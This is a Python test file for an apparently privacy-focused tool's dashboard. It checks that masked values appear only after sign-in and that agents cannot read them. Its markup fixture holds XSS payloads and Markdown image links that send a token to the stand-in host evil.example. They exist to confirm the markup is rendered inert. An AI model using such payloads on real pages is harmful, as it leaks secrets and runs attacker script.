"""The page that `sayso_show` links to."""

import json
import queue

import psutil
from anyio.from_thread import start_blocking_portal

from sayso.firewall import prompts, token_tools
from sayso.store import ledger
from sayso.web import autostart
from tests.processes import tool
from tests.web.dashboard.browser import Tab
from tests.web.dashboard.test_autostart import linux, stand_in, status_of

EMAIL = "ana.ruiz@post.example"
MARKUP = (
    "![x](http://evil.example/{0}) [y](http://evil.example/{0}) <http://evil.example/>\n\n"
    "<img src=http://evil.example/ onerror=alert(1)><script>alert(1)</script>"
)


def link_to(firewall, text):
    (token,) = prompts.mask(firewall, "local", [EMAIL])
    with start_blocking_portal() as portal:  # Playwright has this thread's event loop
        said = portal.call(
            token_tools.call, firewall, "local", "sayso_show", {"text": text.format(token)}, ""
        )
    return said.data["link"]


def test_one_click_signs_in_and_shows_the_values_and_markup_stays_inert(browser, desk, monkeypatch):
    opened = queue.Queue()
    monkeypatch.setattr(autostart, "can_browse", lambda: True)
    monkeypatch.setattr(autostart, "browse", opened.put)
    link = link_to(desk.firewall, "# Found\n\n| Who | Mail |\n|---|--:|\n| Ana | {0} |\n\n- one\n\n" + MARKUP)
    with browser.new_context(permissions=["clipboard-read", "clipboard-write"]) as context:
        clicked = context.new_page()
        clicked.goto(link)
        clicked.locator("#opened").wait_for()
        assert EMAIL not in clicked.content()
        tab = Tab(context, desk.url).open(opened.get(timeout=20))
        assert tab(".answer td .value").inner_text() == EMAIL and tab(".answer li").count() == 1
        assert tab(".answer :is(a, img, script)").count() == 0 and "<script>" in tab(".answer").inner_text()
        for button, copied in (("Copy the value", EMAIL), ("Copy the table", f"Who\tMail\nAna\t{EMAIL}")):
            tab(".answer .block").get_by_role("button", name=button).click()
            assert tab.page.evaluate("navigator.clipboard.readText()").strip() == copied
        clicked.locator(".answer td .value").wait_for()
        link_to(desk.firewall, "Another")
        tab("#latest").get_by_text("Another").wait_for()
        assert tab.faults == []
    with desk.store.database.read() as connection:
        assert sum(entry["kind"] == "reveal" for entry in ledger.entries(connection)) == 2  # one for each tab


def test_the_link_gives_an_agent_nothing(served, bench, monkeypatch):
    opened = []
    monkeypatch.setattr(autostart, "can_browse", lambda: True)
    monkeypatch.setattr(autostart, "browse", opened.append)
    link = link_to(bench.firewall, "Write to {0}")
    named = {"id": link.partition("id=")[2]}
    for client in (served.agent, served.stranger):
        for reply in (client.get(link), client.get(f"/dashboard/answers/{named['id']}")):
            assert reply.status_code == 401 and "Write to" not in reply.text
        asked = client.post("/sign-in/open", json=named, headers={"host": f"[::1]:{client.base_url.port}"})
        assert (asked.status_code, asked.text, dict(asked.cookies)) == (204, "", {})
    assert served.stranger.post("/sign-in/open", json={"id": "0"}).status_code == 404
    assert served.stranger.post("/sign-in/open", json=named, headers={"x-real-ip": "x"}).status_code == 404
    assert len(opened) == 1 and opened[0].startswith("http://127.0.0.1:") and bench.ledger("reveal") == []


@linux
def test_show_starts_a_dashboard_that_opens_at_the_answer(owner):
    opened = stand_in(owner.folder, "browser")
    owner.policy(owner.recorder("crm", tool("get_contact", reply=EMAIL)))
    client = owner.connect(BROWSER=str(owner.folder / "browser"))
    link = json.loads(client.text("sayso_show", text=client.text("crm_get_contact")))["link"]
    sign_in, server = opened(), json.loads((owner.home / "serve.json").read_bytes())
    owner.callback(psutil.Process(server["pid"]).terminate)
    assert link.startswith(server["url"]) and sign_in.endswith(link.partition("id=")[2])
    assert (status_of(link), status_of(sign_in)) == (401, 200)
    assert EMAIL not in client.heard and "sign-in" not in client.heard
